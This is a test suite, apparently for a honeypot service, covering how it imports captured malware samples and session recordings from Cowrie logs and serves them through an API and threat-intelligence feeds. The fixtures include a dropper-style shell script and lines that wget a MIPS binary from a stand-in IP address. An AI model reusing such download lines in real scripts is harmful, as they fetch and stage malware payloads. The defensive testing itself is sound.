// Captured files and recordings, from an operator's folder to the API.
import { execFileSync } from 'node:child_process';
import { hash } from 'node:crypto';
import { readFile, rm, symlink, writeFile } from 'node:fs/promises';
import { join } from 'node:path';
import { gzipSync } from 'node:zlib';
import { backup } from '../../db/admin/backup.js';
import { checkCounts, repairStore } from '../../db/admin/check.js';
import { createKey } from '../../db/admin/keys.js';
import { prune } from '../../db/admin/prune.js';
import { republish } from '../../db/admin/republish.js';
import { restore } from '../../db/admin/restore.js';
import { setSensor } from '../../db/admin/sensors.js';
import { withDuckDb } from '../../db/columns/duckdb.js';
import { sql } from '../../db/sql.js';
import { elfFile, sha256Of } from '../../ingest/demo/captures.js';
import { locateGenerated, logLines } from '../../ingest/demo/traffic.js';
import { packTarGz } from '../support/archives.js';
import {
  byHash,
  importFiles,
  overScp,
  piped,
  readCast,
  recorded,
  showing,
  uploaded,
  writeFiles,
} from '../support/captures.js';
import { eventually, run, start } from '../support/cli.js';
import { daysAgo } from '../support/feeds.js';
import { command, importEvents, sessionEvents, startPlainService, startService } from '../support/service.js';
import { createStore } from '../support/store.js';
import { t } from '../support/tap.js';

const store = await createStore(t);
const database = await store.open();
const { get, send } = await startService(t, database);
const keyWith = async (name, limits) => ({ headers: { 'x-api-key': await createKey(database, name, limits) } });
const plainKey = await keyWith('plain', { seesPayloads: false });
const southKey = await keyWith('south', { seesPayloads: true, filter: '{"sensor": "south"}' });

const [EARLY, LATE] = [daysAgo(2), daysAgo(1)];
const visit = (id, sensor, timestamp, events, src_ip = '89.160.20.1') =>
  sessionEvents(id, events, { timestamp, src_ip }).map((event) => ({ ...event, sensor }));
const sample = (content, sending?) => send(`/malware-hashes/${sha256Of(content)}/sample`, sending);
async function cast(session: string, sending?) {
  const { status, text } = await send(`/sessions/${session}/recording`, sending);
  return status === 200 ? readCast(text) : status;
}
async function folderWith(name: string, files) {
  await writeFiles(join(store.folder, name), files);
  return join(store.folder, name);
}

const SCRIPT = '#!/bin/sh\nwget http://216.160.83.58/next.mips\necho 175.16.199.9\n';
const [one, two] = ['AbCd', 'WxYz'].map((name) => overScp(SCRIPT, name));
const [mips, arm] = [elfFile('mips', 900, '\0http://175.16.199.9/a\0'), elfFile('armv7', 900, '')];
const cut = arm.subarray(0, 500);

t.test(
  'only what sessions name is kept, from folders and archives, and the summary says what is missing',
  async (t) => {
    const log = join(store.folder, 'cowrie.json');
    await writeFile(
      log,
      logLines([
        ...visit('a1', 'north', EARLY, [
          uploaded(mips),
          uploaded(cut),
          uploaded('linked'),
          uploaded('in an upload'),
          recorded('shell'),
        ]),
        ...visit('a2', 'north', LATE, [piped(one), recorded('broken'), recorded('nonsense')]),
        ...visit('a3', 'south', LATE, [piped(two), recorded('shell')], '89.160.20.3'),
      ]),
    );
    t.match((await run(store.env, ['import', log])).stdout, /Add --captures/);

    const loose = await folderWith('loose', {
      mips,
      hidden: 'in an upload',
      shell: showing(EARLY, '$ ', 'ping 175.16.', '199.9\n'),
    });
    const folder = await folderWith('cowrie', {
      ...byHash(cut, one),
      'deep/down/any name': two,
      'keys/ssh_host_rsa_key': 'secret',
      'tty/broken': showing(LATE, 'so far', 'lost').subarray(0, 70),
      'tty/nonsense': 'no recording at all, but long enough',
      'empty.tgz.2': '',
    });
    await packTarGz(join(loose, 'outer'), { 'downloads/x': join(loose, 'mips'), 'tty/shell': join(loose, 'shell') });
    await packTarGz(join(loose, 'inner.tgz'), { x: join(loose, 'hidden') });
    await packTarGz(join(folder, 'nested.tar.gz'), { 'inner.tgz': join(loose, 'inner.tgz') });
    const [outer, inner] = [await readFile(join(loose, 'outer')), await readFile(join(loose, 'inner.tgz'))];
    await writeFiles(folder, {
      'downloads.tgz.3.gz': gzipSync(outer),
      [`${sha256Of(inner)}.tgz`]: inner,
      'torn.tgz': outer.subarray(0, 60),
    });
    await symlink(await folderWith('outside', byHash('linked')), join(folder, 'link'));
    await symlink(join(store.folder, 'outside', sha256Of('linked')), join(folder, sha256Of('linked')));
    execFileSync('mkfifo', [join(folder, 'pipe')]);

    const { code, stdout, stderr } = await run(store.env, ['import', '--json', '--captures', folder]);
    t.has([code, JSON.parse(stdout)], [0, { newSamples: 4, newRecordings: 2 }]);
    for (const line of [
      /missing: 2 files and 1 recording/,
      /torn.tgz\): a file that was read only in part/,
      /broken\): a recording that breaks off/,
      /nonsense\): named as a recording, but not one/,
    ])
      t.match(stderr, line);
    t.match((await run(store.env, ['import', '--captures', folder])).stdout, /kept 0 new samples and 0 new recordings/);
    t.match(await run(store.env, ['import', '--captures', join(folder, 'none')]), {
      code: 1,
      stderr: /none: no such file/,
    });
    t.match(await run(store.env, ['import', '--captures', join(folder, 'pipe')]), {
      code: 1,
      stderr: /takes a folder/,
    });
    await rm(folder, { recursive: true });
  },
);

t.test('samples, their dimensions, and what each key sees of them', async (t) => {
  t.has((await sample(mips)).body.data, {
    kind: 'elf',
    architecture: 'mips',
    byte_order: 'big',
    size: 900,
    is_cut: false,
    md5: hash('md5', mips),
    urls: ['http://175.16.199.9/a'],
    text: undefined,
  });
  t.has((await sample(one)).body.data, {
    kind: 'script',
    content_hash: sha256Of(SCRIPT),
    text: SCRIPT,
    tags: ['downloads'],
    other_hashes: [sha256Of(two)],
  });
  t.has((await sample(one, plainKey)).body.data, { text: undefined, urls: ['http://216.160.83.58/next.mips'] });
  t.strictSame([(await sample(one, southKey)).status, (await sample(two, southKey)).body.data.other_hashes], [404, []]);

  const counts = (await get('/malware-kinds')).data.map((item) => `${item.malware_kind} ${item.numberAttacks}`);
  t.strictSame(counts, ['script 2', ' 1', 'elf 1']);
  t.has((await get('/malware?malware-architecture=MIPS&include=malware_size,malware_kind')).data, [
    { malware_size: 900, malware_kind: 'elf' },
  ]);
  t.match(
    (await send(`/malware-hashes?hash=${sha256Of(cut)}&include=sample&format=csv`)).text,
    /malware_kind,malware_size\r\n.*"elf",500/,
  );
  t.notOk('malware_size' in (await get('/malware-hashes')).data[0]);
});

t.test('feeds list contents, their other hashes and their URLs, and nothing that is cut', async (t) => {
  const manifest = await get('/feeds/misp/manifest.json');
  const days = await Promise.all(
    Object.keys(manifest)
      .slice(-4)
      .map((uuid) => send(`/feeds/misp/${uuid}.json`)),
  );
  for (const text of [(await send('/feeds/stix')).text, days.map((day) => day.text).join()]) {
    for (const listed of [
      sha256Of(SCRIPT),
      hash('md5', SCRIPT),
      hash('sha1', mips),
      '900',
      'next.mips',
      sha256Of('linked'),
    ])
      t.match(text, listed);
    for (const left of [sha256Of(one), sha256Of(cut), hash('md5', one), '175.16.199.9']) t.notMatch(text, left);
  }
});

t.test("a recording is its writer's, and a key must see that session", async (t) => {
  t.has(await cast('a1'), {
    output: '$ ping 175.16.199.9\r\n',
    markers: [],
    header: { version: 2, timestamp: Date.parse(EARLY) / 1000 },
  });
  t.match(await cast('a3'), { markers: [/those of session a1/], header: { timestamp: Date.parse(LATE) / 1000 } });
  t.match(await cast('a2'), { output: 'so far', markers: [/breaks off/, /missing/] });
  t.strictSame(
    [await cast('a3', southKey), await cast('a1', southKey), await cast('a1', plainKey), await cast('zz', plainKey)],
    [404, 404, 403, 404],
  );

  await importFiles(database, { shell: showing(LATE, 'south'), broken: showing(LATE, 'so far', ' and on') });
  t.has(
    [await cast('a3'), await cast('a2')],
    [{ output: '$ ping 175.16.199.9\r\n' }, { output: 'so far and on' }],
    'only a damaged one is replaced',
  );
  await importFiles(database, { shell: showing(LATE, 'south') }, 'south');
  await setSensor(database, 'north', { name: 'renamed' });
  t.has(
    [await cast('a3', southKey), await cast('a1')],
    [{ output: 'south', markers: [] }, { output: '$ ping 175.16.199.9\r\n' }],
  );
});

t.test('a log in local time still has its own recordings, but not for a scoped key', async (t) => {
  const shifted = (minutes: number) => new Date(Date.parse(LATE) - minutes * 60_000).toISOString();
  await importEvents(database, [
    ...visit('z1', 'south', LATE, [recorded('india')]),
    ...visit('z2', 'south', LATE, [recorded('other')]),
  ]);
  await importFiles(database, { india: showing(shifted(330), 'a'), other: showing(shifted(337), 'b') });
  t.strictSame([(await cast('z1')).markers, await cast('z1', southKey)], [[], 404]);
  t.match((await cast('z2')).markers, [/not stored/]);
});

t.test('a repeat is never the writer, a new NAME takes no recording away, and a replay has an end', async (t) => {
  const ownStore = await createStore(t);
  const own = await ownStore.open();
  async function importAs(name: string, events) {
    await writeFiles(ownStore.folder, { [`${name}.json`]: logLines(events) });
    await run(ownStore.env, ['import', `${name}=${join(ownStore.folder, name)}.json`]);
  }
  const [first, second] = [visit('m1', 'x', EARLY, [recorded('one')]), visit('m2', 'x', LATE, [recorded('one', true)])];
  const often = visit('m3', 'x', LATE, Array(5).fill(recorded('large', true)));
  await importAs('old', [...first, ...second, ...often]);
  await importFiles(own, { one: showing(EARLY, 'a\x1bcb'), large: showing(LATE, 'x'.repeat(9e6)) }, 'old');
  await importAs('new', second);
  const service = await startPlainService(t, own);
  const [m1, m2, m3] = await Promise.all(
    ['m1', 'm2', 'm3'].map(async (id) => readCast((await service.send(`/sessions/${id}/recording`)).text)),
  );
  t.strictSame([m1.output, m2.output], Array(2).fill('a\x1b[0m\x1b[H\x1b[2Jb'));
  t.match(m3.markers, [/not stored/, /cut here, after 30 MB/]);
  t.has(await checkCounts(own, { repair: false }), { differences: 0 });
});

t.test('a sample reaches long sessions and later ones, and a follower takes it up in either order', async (t) => {
  const folder = await folderWith('followed', byHash('wget http://216.160.83.58/first\n'));
  const follower = start(t, store.env, ['import', '--follow', '--captures', folder]);
  await eventually(() => follower.output.stderr.includes('Following'));
  const lines = Array.from({ length: 120 }, (_, n) => command(`ls ${n}`));
  const events = [...lines, uploaded('wget http://216.160.83.58/first\n'), uploaded('second')];
  await importEvents(database, visit('b1', 'north', LATE, events));
  await writeFiles(folder, byHash('second'));
  await eventually(async () => (await get('/malware?malware-kind=text')).data.length === 2);
  t.equal((await follower.stop()).code, 0);
  await importEvents(database, visit('b1', 'north', LATE, [...events, events.at(-2), uploaded(one)]));
  t.strictSame(
    (await get('/sessions/b1?include=malware_kind')).data.malware.map((file) => file.malware_kind),
    ['text', 'text', 'text', 'script'],
  );
  await republish(database, locateGenerated);
  t.has(await checkCounts(database, { repair: false }), { differences: 0 });
});

t.test('a hidden address is in no sample, recording or data set', async (t) => {
  await setSensor(database, 'south', { hide: ['175.16.199.9'] });
  await republish(database, locateGenerated);
  t.has((await sample(one)).body.data, { text: undefined, kind: 'script' });
  t.strictSame((await sample(mips)).body.data.urls, ['http://192.0.2.1/a']);
  t.equal((await cast('a1')).output, '$ ping 192.0.2.1\r\n');

  const folder = join(store.folder, 'set');
  await writeFiles(store.folder, { key: 'a secret of at least thirty-two bytes' });
  t.match(await run(store.env, ['dataset', folder, '--pseudonymise', join(store.folder, 'key')]), {
    code: 0,
    stdout: /samples 6/,
  });
  const rows = await withDuckDb({}, ({ run }) =>
    run(sql`select to_json(s)::text as json from read_parquet(${join(folder, 'samples.parquet')}) s`),
  );
  t.match(JSON.stringify(rows), /next\.mips/);
  t.notMatch(JSON.stringify(rows), /175\.16\.199\.9|216\.160\.83\.58|bin\/sh/);
});

t.test('backups keep them, `check` mends them, and they go with their last session', async (t) => {
  await backup(database, join(store.folder, 'backup'));
  const restored = await (await createStore(t, { migrated: false })).open();
  await restore(restored, join(store.folder, 'backup'));
  for (const table of ['samples', 'recordings']) {
    const rowsOf = async ({ sql }) => [...(await sql`select * from ${sql(table)} t order by t::text`)];
    t.strictSame(await rowsOf(restored), await rowsOf(database));
  }

  await database.sql`delete from samples where hash = ${sha256Of(cut)}`;
  t.match(await repairStore(database, () => republish(database, locateGenerated)), { examples: [{ field: 'sample' }] });
  t.has(await checkCounts(database, { repair: false }), { differences: 0 });

  const left = async () =>
    (
      await database.sql`select (select count(*) from samples)::int4 as samples, (select count(*) from recordings)::int4 as recordings`
    )[0];
  await prune(database, { sourceRanges: ['89.160.20.3/32'] }, { confirmed: true });
  t.same(await left(), { samples: 4, recordings: 4 });
  await prune(database, { sourceRanges: ['89.160.20.1/32'] }, { confirmed: true });
  t.same(await left(), { samples: 0, recordings: 0 });
});
